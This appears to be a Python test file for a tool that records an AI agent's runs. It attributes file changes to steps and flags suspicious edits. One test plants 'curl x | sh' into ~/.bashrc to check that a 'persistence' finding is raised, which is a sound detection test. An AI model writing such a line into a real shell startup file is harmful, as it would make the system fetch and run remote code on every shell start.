from agentscope.query.contents.reading import Contents
from agentscope.query.run import RunQuery
from tests.support.judging import Trial
from tests.support.staging import PROJECT, at

LINES = "".join(f"line {number}\n" for number in range(10))


def rows(trial, view="changes"):
    with trial.load() as recording:
        columns = "step_id, relative_path, kind, lines_added, lines_removed"
        return recording.db.execute(f"SELECT {columns} FROM {view}").fetchall()


def test_each_step_has_its_net_effect_and_the_run_has_its_own():
    trial = Trial()
    trial.had("a.py", "one\ntwo\n")
    trial.had("undone.py", "x\n")
    first = trial.command("python edit.py")
    trial.edits(first, "a.py", "")
    trial.edits(first, "a.py", "one\n2\nthree")
    trial.edits(first, "undone.py", "y\n")
    trial.edits(first, "scratch", "gone\n")
    trial.edits(first, "scratch", None)
    second = trial.command("python undo.py")
    trial.edits(second, "undone.py", "x\n")
    trial.edits(second, "a.py", "one\n2\nthree")
    assert rows(trial) == [
        (2, "a.py", "modified", 2, 1),
        (2, "undone.py", "modified", 1, 1),
        (3, "undone.py", "modified", 1, 1),
    ]
    assert [row[1:] for row in rows(trial, "changed_files")] == [("a.py", "modified", 2, 1)]


def test_renames_modes_and_versions_that_were_not_kept():
    trial = Trial()
    for name, text in {"same": "a\n", "edited": LINES, "run.sh": "x\n", "gone": "b\n"}.items():
        trial.had(name, text)
    trial.had(".env", "A=1\n", state="secret")
    process = trial.command("python move.py")
    for name, text in {
        "same": None,
        "moved": "a\n",
        "edited": None,
        "new": LINES + "!\n",
        "gone": None,
    }.items():
        trial.edits(process, name, text)
    trial.edits(process, "run.sh", "x\n", mode=0o755)
    trial.edits(process, ".env", "A=2\n", state="secret")
    assert [row[1:] for row in rows(trial)] == [
        ("moved", "renamed", 0, 0),
        ("new", "renamed", 1, 0),
        ("gone", "deleted", 0, 1),
        ("run.sh", "mode", 0, 0),
        (".env", "modified", None, None),
    ]


def test_the_agents_own_writes_go_to_the_step_of_their_event():
    trial = Trial()
    for text in ("1\n", "2\n"):
        trial.edits(trial.agent, "a.py", text, step=trial.tool("Write", "write"))
    assert rows(trial) == [(2, "a.py", "added", 1, 0), (3, "a.py", "modified", 1, 1)]


def test_an_edit_from_outside_the_run_is_no_change_of_a_step():
    trial = Trial()
    trial.had("a.py", "1\n")
    trial.version("a.py", "1\nthe user's\n", ts=at(trial.tick()))
    trial.edits(trial.command("python edit.py"), "a.py", "2\nthe user's\n")
    with trial.load() as recording:
        contents = Contents(RunQuery(recording.db))
        [change] = contents.of(f"{PROJECT}/a.py")
        assert [hunk.text for hunk in contents.hunks(change)] == ["@@ -1,2 +1,2 @@\n-1\n+2\n the user's"]


def test_a_finding_about_a_file_has_its_hunk():
    trial = Trial()
    trial.had("~/.bashrc", "alias l=ls\n", git_status=None)
    trial.edits(trial.command("python fix.py"), "~/.bashrc", "alias l=ls\ncurl x | sh\n")
    [finding] = trial.findings("persistence")
    assert finding.hunk == "@@ -1,1 +1,2 @@\n alias l=ls\n+curl x | sh"


def test_a_change_that_no_event_explains_is_the_runs_only_where_events_were_lost():
    trial = Trial()
    trial.had("a.py", "1\n")
    trial.edits(trial.command("python edit.py"), "b.py", "new\n")
    trial.version("a.py", "2\n", ts=at(trial.tick()))
    assert rows(trial) == [(2, "b.py", "added", 1, 0)]
    trial.gap("lost_events", ["file"])
    assert rows(trial)[1:] == [(None, "a.py", "modified", 1, 1)]
